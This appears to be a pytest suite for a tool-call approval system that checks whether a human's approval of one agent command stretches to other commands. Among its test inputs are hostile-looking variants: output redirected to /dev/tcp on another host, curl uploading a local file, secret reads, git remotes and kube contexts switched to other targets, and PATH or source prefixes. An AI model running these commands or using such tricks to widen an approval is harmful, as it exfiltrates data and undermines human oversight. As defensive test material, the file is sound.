"""What an answer that lasts covers, and how that reads."""

import pytest
from msgspec.structs import replace

from remit.catalog.analysis import Resource
from remit.catalog.identities import ANY_FILE, ANY_TABLE, ANY_URL
from remit.catalog.selections import Selected
from remit.catalog.workspace import Checkout
from remit.errors import Refused
from remit.pdp.approvals.acts import MAX_TEXT, acts_of

FEATURE = Checkout("/srv/app", "feature")
PUSH = "git push origin feature"
AZURE = "az rest --method put --url https://api.example/role"
QUEUE = "aws sns publish --topic-arn jobs"
REPO = {"owner": "a", "repo": "b"}


def words(desk, admission):
    assert admission.outcome == "pending"
    return [str(act) for act in desk.find(admission.approval).acts if act.verb != "reach"]


@pytest.mark.parametrize(
    ("approved", "other"),
    [
        ("gh api repos/a/b/pulls", "gh api -X PUT repos/a/b/pulls/3/merge"),
        ("gh api repos/a/b/pulls", "gh api repos/a/b/pulls -f title=x"),
        ("gh pr view 3", "gh pr merge 3"),
        ("curl https://docs.example/a", "curl https://docs.example/a?q=x"),
        ("kubectl get pods", "kubectl get secrets -o yaml"),
        ("gh pr merge 3", "gh pr merge 4"),
        ("gh pr merge 3", "GH_REPO=c/d gh pr merge 3"),
        ("gh pr merge 3", "export GH_REPO=c/d; gh pr merge 3"),
        ("gh pr merge 3", "env GH_REPO=c/d gh pr merge 3"),
        ("gh pr merge 3", "source other.sh && gh pr merge 3"),
        (PUSH, "git push origin main"),
        (PUSH, "git push origin feature:main"),
        (PUSH, "git push upstream feature"),
        (PUSH, f"./build.sh && {PUSH}"),
        (PUSH, f"./'git add' && {PUSH}"),
        (PUSH, f"source build.sh && {PUSH}"),
        ("kubectl apply -f a.yaml", "kubectl apply -f b.yaml"),
        (PUSH, f"{PUSH} --force"),
        (PUSH, f"{PUSH} && git push origin main"),
        (PUSH, f"cd ../other && {PUSH}"),
        (PUSH, f"cd ../other; {PUSH}"),
        (PUSH, "git -C ../other push origin feature"),
        (PUSH, f"{PUSH} > /dev/tcp/other.example/80"),
        (f"rm a && {PUSH}", f"rm a && {PUSH} --force"),
        ("npm install", "npm install -g x"),
        ("npm install", "npm install x"),
        ("rm a.tmp", "rm package.json"),
        ("rm a.tmp", "rm -r a.tmp"),
        ("rm '*.py'", "rm *.py"),
        ("rm 'a b'", "rm a b"),
        ("rm -r build", "rm -r src"),
        ("kubectl scale deploy/a --replicas 3", "kubectl scale deploy/a --replicas 0"),
        ("curl https://docs.example/a", "curl https://other.example/a"),
        ("curl https://docs.example/a", "curl -X POST https://docs.example/a"),
        ("curl https://docs.example/a", "curl -d @notes.txt https://docs.example/a"),
        ("curl https://docs.example/a", "wget -O- https://docs.example/a"),
        ("curl -X POST https://api.example/a", "curl -X POST https://api.example/b"),
        ("echo a | curl -d @- https://api.example", "cat b | curl -d @- https://api.example"),
        ("gh pr comment 3 --body hi", "gh pr comment 3 --body --delete-last"),
        ("psql -c 'delete from t where id = 1'", "psql -c 'delete from t'"),
        (f"{AZURE} --body Reader", f"{AZURE} --body Owner"),
        (f"{QUEUE} --message status", f"{QUEUE} --message purge"),
        (PUSH, f"git remote set-url origin https://other.example/x && {PUSH}"),
        (PUSH, f"git config remote.origin.pushurl https://other.example/x && {PUSH}"),
        (PUSH, f"sed -i s/ours/theirs/ .git/config && {PUSH}"),
        (PUSH, f"cat more >> .git/config && {PUSH}"),
        ("kubectl apply -f a", "kubectl config use-context prod && kubectl apply -f a"),
        ("kubectl apply -f a", "cp prod .kube/config && kubectl apply -f a"),
        ("kubectl --context dev delete pod a", "kubectl --context prod delete pod a"),
        ("gh pr merge 3", "gh repo set-default c/d && gh pr merge 3"),
        ("terraform apply", "terraform workspace select prod && terraform apply"),
        ("terraform apply", "echo prod > .terraform/environment && terraform apply"),
        ("npm publish", "echo registry=https://x.example > .npmrc && npm publish"),
        ("aws ec2 describe-instances", "aws ec2 describe-instances --profile prod"),
        ("gh secret set KEY --body a", "gh secret set KEY --body b"),
        ("gh variable set ENV -b dev", "gh variable set ENV -b prod"),
        ("glab mr create -b dev", "glab mr create -b main"),
        ("gh issue close 3", "gh issue close 4"),
        ("gh workflow run a -q", "gh workflow run a"),
    ],
)
def test_an_answer_does_not_cover_other_consequences(desk, coder, approved, other):
    desk.answer(coder.run(approved), "session")
    assert [coder.run(approved).outcome for _ in range(2)] == ["allow"] * 2
    assert coder.run(other).outcome == "pending"


@pytest.mark.parametrize(
    ("approved", "like"),
    [
        ("gh pr view 3", "gh pr view 4 | head"),
        ("gh api repos/a/b/pulls", "gh api repos/a/b/pulls/4 --jq .title"),
        ("curl https://docs.example/a", "curl -s https://docs.example/b | jq ."),
        ("curl -o a https://docs.example/a", "curl -o b https://docs.example/b"),
        (PUSH, f"git add . && git commit -m \"$(cat <<'E'\nFix\nE\n)\" && {PUSH} 2>&1 | tail -3"),
        (PUSH, f"cd /srv/app && {PUSH}"),
        (PUSH, f"git config user.name a && git remote -v && {PUSH}"),
        (f"rm a.tmp && {PUSH}", PUSH),
        (f"rm a.tmp && {PUSH}", "rm a.tmp"),
        ("gh pr comment 3 --body hi", 'gh pr comment 3 --body "$(date)"'),
        ("git push -u origin feature", f"{PUSH} --quiet"),
        ("gh pr create -t a -b b", "gh pr create -t c -b d"),
        ("gh issue comment 3 -b a", "gh issue comment 4 -b c"),
        ("gh pr create --title=a --body=b", "gh pr create --title=c --body='d e'"),
    ],
)
def test_an_answer_covers_the_like(desk, coder, approved, like):
    desk.answer(coder.run(approved), "session")
    assert coder.run(like).outcome == "allow"


@pytest.mark.parametrize(
    "command",
    [
        "python -c 'print(1)'",
        'git push origin "$(git branch --show-current)"',
        "B=$(cat b); gh pr merge 3",
        "gh pr comment 3 --body x$(cat words)",
        "find . -name '*.tmp' -exec rm {} +",
        "git push",
        "'git push'",
        "gh pr merge --squash",
        "kubectx prod && kubectl apply -f a",
        "cp prod .kube/config && kubectl apply -f a",
        "aws configure set region a && aws s3 rm s3://b/c",
        'aws ec2 describe-instances --profile "$(cat p)"',
        "wget -i links.txt",
        "kubectl delete pod a",
        "psql -c 'call clean_up()'",
        "gh pr comment 3 --body $(cat words)",
        "gh pr comment 3 --body=$(cat words)",
        f"{PUSH} # {'x' * MAX_TEXT}",
        " && ".join(f"rm {'a' * 200}{n}" for n in range(12)),
    ],
)
def test_what_the_text_does_not_settle_is_approved_once_only(desk, coder, command):
    pending = coder.run(command)
    assert (words(desk, pending), desk.find(pending.approval).question.offers) == ([], ("once",))
    assert desk.find(pending.approval).question.scope is None
    with pytest.raises(Refused, match=r"^A call like this .* once at a time\.$"):
        desk.answer(pending, "session")


@pytest.mark.parametrize(
    "command",
    [
        "git push",
        "git push origin",
        "git push -u origin",
        "git push -u origin HEAD",
        "git push origin +@",
        "git push origin HEAD:main",
        "git push -o ci.skip origin",
    ],
)
def test_a_push_that_names_no_branch_is_for_the_one_checked_out(desk, coder, command):
    pending, shown = coder.run(command, checkout=FEATURE), command.replace(" -u", "")
    assert words(desk, pending) == [f"run `{shown}` on the branch feature in /srv/app"]
    desk.answer(pending, "session")
    assert coder.run(f"git commit -am x && {command}", checkout=FEATURE).outcome == "allow"
    assert words(desk, coder.run(f"{command} && gh pr create --fill", checkout=FEATURE))
    assert coder.run(command, checkout=Checkout("/srv/app", "main")).outcome == "pending"
    for moved in ("git checkout main && ", "gh pr checkout 3 && ", "cd sub && "):
        assert words(desk, coder.run(moved + command, checkout=FEATURE)) == []
    assert words(desk, coder.run(command.replace("git", "git -C sub"), checkout=FEATURE)) == []


@pytest.mark.parametrize("command", ["gh pr merge", "gh pr close -c 'a\nb'", "glab mr merge -y"])
def test_a_request_that_is_not_named_is_that_of_the_branch(desk, coder, command):
    desk.answer(coder.run(command, checkout=FEATURE), "session")
    assert coder.run(command, checkout=FEATURE).outcome == "allow"
    assert coder.run(command, checkout=Checkout("/srv/app", "other")).outcome == "pending"
    for moved in ("git checkout other", "glab mr checkout 3"):
        assert words(desk, coder.run(f"{moved} && {command}", checkout=FEATURE)) == []


def test_an_options_value_is_no_manner_of_pushing(desk, coder):
    assert "-o -q" in words(desk, coder.run(f"{PUSH} -o -q", checkout=FEATURE))[0]


def context(name):
    return {"selected": (Selected("Kubernetes context", "", name),)}


@pytest.mark.parametrize("lasts", ["once", "session"])
@pytest.mark.parametrize("command", ["kubectl apply -f a", "helm upgrade a b", "kubectl get pods"])
def test_an_answer_is_for_the_target_that_was_selected(desk, coder, command, lasts):
    asked = desk.answer(coder.run(command, **context("dev")), lasts).question
    assert asked.selected == context("dev")["selected"]
    assert coder.run(command, **context("prod")).outcome == "pending"
    assert coder.run(command, **context("dev")).outcome == "allow"


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("helm upgrade a b", "run `helm upgrade a b` in /srv/app, with the Kubernetes context dev"),
        ("kubectl --context x apply", "run `kubectl --context x apply` in /srv/app"),
        ("kubectl get pods", "read with `kubectl get …` with the Kubernetes context dev"),
        ("cd /a && helm ls", "read with `helm ls …` in /a, with the Kubernetes context dev"),
        ("kubectl get pods --cluster k", "read with `kubectl get …` with --cluster=k"),
        ("helm ls --kube-context=x -s y", "read with `helm ls …` with --kube-context=x, with -s=y"),
        ("AWS_PROFILE=x aws s3 ls", "read with `AWS_PROFILE=x aws s3 …`"),
        ("TF_WORKSPACE=x tofu apply", "run `TF_WORKSPACE=x tofu apply` in /srv/app"),
        ("docker compose up", "run `docker compose up` in /srv/app"),
        ("KUBECONFIG=k kubectl apply -f a", None),
        ("terraform apply", None),
        ("pulumi up", None),
    ],
)
def test_the_target_is_stated_or_found_or_else_approved_once(desk, coder, command, expected):
    assert words(desk, coder.run(command, **context("dev")))[:1] == [expected] * bool(expected)


def inheriting(path):
    return {"selected": (*context("dev")["selected"], Selected("KUBECONFIG", "", path))}


@pytest.mark.parametrize("lasts", ["once", "session"])
@pytest.mark.parametrize("command", ["kubectl --context dev apply -f a", "kubectl get pods"])
def test_an_answer_is_for_the_variables_that_were_inherited(desk, coder, command, lasts):
    desk.answer(coder.run(command, **inheriting("/k/a")), lasts)
    assert coder.run(command, **inheriting("/k/b")).outcome == "pending"
    assert coder.run(command, **context("dev")).outcome == "pending"
    assert coder.run(command, **inheriting("/k/a")).outcome == "allow"


@pytest.mark.parametrize(
    ("before", "lasts"),
    [("cp x k/b", False), ("cp x k/b/c", False), ("cp k/b dev", True), ("cp x k/bc", True)],
)
def test_a_line_that_rewrites_an_inherited_kubeconfig_is_approved_once(desk, coder, before, lasts):
    call = coder.run(f"{before} && helm upgrade a b", **inheriting("/a::/srv/app/k/b"))
    act = (
        "run `helm upgrade a b` in /srv/app, with KUBECONFIG=/a::/srv/app/k/b, "
        "with the Kubernetes context dev"
    )
    assert words(desk, call) == [act] * lasts


def test_each_path_of_an_inherited_list_counts_however_it_ends(desk, coder):
    call = coder.run("cp x k/bX && helm upgrade a b", **inheriting("/srv/app/k/bX/:/z"))
    assert words(desk, call) == []


def test_a_choice_counts_beside_a_word_that_only_looks_like_an_option(desk, coder):
    selected = (Selected("Docker context", "", "prod"), Selected("Git setting", "/srv/app", "a"))
    assert words(desk, coder.run("docker push a --host b", selected=selected))[0].endswith("prod")
    assert words(desk, coder.run("git push", selected=selected, checkout=FEATURE)) == [
        "run `git push` on the branch feature in /srv/app, with the Git setting a"
    ]


@pytest.mark.parametrize(
    ("command", "runs"),
    [
        (f"ls; {PUSH} && gh pr create", ("git push", "gh pr create")),
        (f"{PUSH} -f && gh pr create", ("git push -f",)),
        ("az group delete -n x", ("az",)),
        ("psql -c 'drop table t'", ()),
        ("ls", ()),
    ],
)
def test_a_question_names_the_programs_that_give_it_its_tier(desk, command, runs):
    pending = desk.session(escalate_at="REASONING").run(command)
    assert desk.find(pending.approval).question.runs == runs


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        (f"ls && {PUSH}", [f"run `{PUSH}` in /srv/app"]),
        ("rm *.tmp", ["run `rm *.tmp` in /srv/app", "delete `/srv/app/*.tmp`"]),
        ("A=1 gh pr create --title 'a b'", ["run `A=1 gh pr create --title …` in /srv/app"]),
        ("gh pr create --body=x=y", ["run `gh pr create --body=…` in /srv/app"]),
        ("rm 'a b'*", ["run `rm 'a b*'` in /srv/app", "delete `/srv/app/a b*`"]),
        ("cd sub && gh pr view 3", ["read with `gh pr view …`"]),
        ("cd /opt && gh pr view 3", ["read with `gh pr view …` in /opt"]),
        ("cd sub; npm publish", ["run `npm publish` in /srv/app/sub or /srv/app"]),
        (
            "timeout 9 npm publish",
            [f"run `{t}npm publish` in /srv/app" for t in ("", "timeout 9 ")],
        ),
        ("yes | npm publish", [f"run `{y}npm publish` in /srv/app" for y in ("yes | ", "")]),
        ("curl https://a.example/x", ["read with `curl …`", "read pages at `https://a.example/`"]),
    ],
)
def test_the_scope_of_a_command_in_words(desk, coder, command, expected):
    assert words(desk, coder.run(command)) == expected


@pytest.mark.parametrize(
    ("tool", "approved", "like", "other"),
    [
        ("attach", {"arn": "ViewOnlyAccess"}, {}, {"arn": "AdministratorAccess"}),
        ("attach", {"content": "Deny"}, {}, {"content": "Allow"}),
        ("mail", {"to": "a@x.example", "body": "a"}, {"body": "b"}, {"to": "b@x.example"}),
        ("comment", {**REPO, "issue_number": 1}, {"issue_number": 2}, {"repo": "c"}),
        ("comment", {**REPO, "branch": "fix", "title": "a"}, {"title": "b"}, {"branch": "main"}),
        ("close", {**REPO, "issue_number": 1}, {}, {"issue_number": 2}),
        ("post", {"url": "https://api.example/a", "body": "a"}, {}, {"body": "b"}),
        ("fetch", {"url": "https://a.example/"}, {"url": "https://a.example/b/c"}, {"url": "b.io"}),
        ("query", {"sql": "delete from t where a = 1"}, {}, {"sql": "delete from t"}),
        ("load", {"table": "t", "content": "a"}, {}, {"content": "b"}),
        ("upload", {"path": "a", "content": "a"}, {}, {"content": "b"}),
        ("pay", {"to": "a@x.example", "body": "a"}, {}, {"body": "b"}),
        ("bash", {"command": PUSH}, {"description": "x", "timeout": 9, "more": ""}, {"as": "root"}),
        ("bash", {"command": PUSH}, {"run_in_background": True}, {"dry_run": False}),
        ("remote", {"command": "ls", "host_id": 1}, {"timeoutMs": 5}, {"host_id": 2}),
        ("remote", {"command": "ls", "host": "staging"}, {}, {"host": None}),
        ("remote", {"command": "ls", "dry_run": True}, {}, {"dry_run": False}),
        ("comment", {**REPO, "body": {"private": True}}, {}, {"body": {"private": False}}),
        ("remote", {"command": "ls"}, {}, {"command": "ls; whoami"}),
        ("remote", {"command": ": > a"}, {}, {"command": ": > b"}),
        ("exec", {"argv": PUSH.split()}, {"workdir": "."}, {"workdir": "sub"}),
    ],
)
def test_a_tools_arguments_are_part_of_the_scope(desk, coder, tool, approved, like, other):
    desk.answer(coder.call(tool, **approved), "session")
    assert [coder.call(tool, **approved | like).outcome for _ in range(2)] == ["allow"] * 2
    assert coder.call(tool, **approved | other).outcome == "pending"


@pytest.mark.parametrize(
    ("tool", "arguments", "expected"),
    [
        ("write", {"path": "src/a", "content": "x"}, ["write single files in `/srv/app/src`"]),
        ("read", {"path": "/"}, ["read single files in `/`"]),
        ("read", {"path": "/a"}, ["read single files in `/`"]),
        ("search", {"path": "src"}, ["read `/srv/app/src and all below it`"]),
        ("query", {"sql": "select * from t"}, ["read `table:t`"]),
        ("echo", {"text": "a"}, ["pass `…` (any arguments)"]),
        ("refund", {"amount": 1}, ['pass `{"amount":1}` in /srv/app']),
        (
            "comment",
            {**REPO, "body": "x"},
            ['pass `{"body":"…","owner":"a","repo":"b"}` in /srv/app'],
        ),
        (
            "bash",
            {"command": "true", "x": "y"},
            [
                "run `true` in /srv/app with these settings",
                "read with `true …` with these settings",
                'set `{"x":"y"}`',
            ],
        ),
        ("query", {"sql": "call clean_up()"}, []),
    ],
)
def test_the_scope_of_a_tools_call_in_words(desk, tool, arguments, expected):
    assert words(desk, desk.session(escalate_at="REASONING").call(tool, **arguments)) == expected


def test_code_that_stays_in_the_sandbox_need_not_be_part_of_the_scope(desk, coder):
    desk.answer(coder.run(PUSH), "session")
    assert coder.run(f"./build.sh && {PUSH}", confined=True).outcome == "allow"
    assert coder.run(f"source settings.sh && {PUSH}", confined=True).outcome == "pending"


def test_a_line_that_changes_where_programs_are_found_is_in_the_scope_whole(desk, coder):
    line = f"PATH=.; {PUSH}"
    assert desk.find(coder.run(line).approval).acts[0].what == line


@pytest.mark.parametrize("root", [ANY_FILE, ANY_URL, ANY_TABLE, "k8s:"])
def test_a_call_of_unknown_reach_has_acts_only_in_a_service(coder, root):
    call = coder.analysed("attach", {})
    analysis = replace(call.analysis, resources=(Resource(root, "use", "unknown"),))
    acts, _ = acts_of(replace(call, analysis=analysis), "", analysis.tier)
    assert bool(acts) == (root == "k8s:")


def test_where_a_remote_leads_is_part_of_the_scope(desk, coder):
    def reach(*identities):
        call = coder.analysed("bash", {"command": f"cat a; gh pr view -R x/y 1; {PUSH}"})
        found = (*call.analysis.resources, *map(Resource, identities))
        pending = coder.admit(replace(call, analysis=replace(call.analysis, resources=found)))
        return [str(act) for act in desk.find(pending.approval).acts if act.verb == "reach"]

    assert reach() == reach("file:///linked", "tool:app/bash") == ["reach its remote"]
    assert reach("github:c/d", "github:a/b") == ["reach `github:a/b, github:c/d`"]
    assert len(desk.find(coder.run("npm publish").approval).acts) == 1


def test_a_command_that_runs_in_no_known_folder(desk, coder):
    assert words(desk, coder.run("npm whoami --registry x", cwd=None))[0].endswith("`")


def test_a_scope_may_be_as_long_as_the_limit(desk, coder):
    assert words(desk, coder.run(f"{PUSH} #".ljust(MAX_TEXT, "x")))
    assert words(desk, coder.call("attach", a="x" * (MAX_TEXT - len('{"a":""}'))))
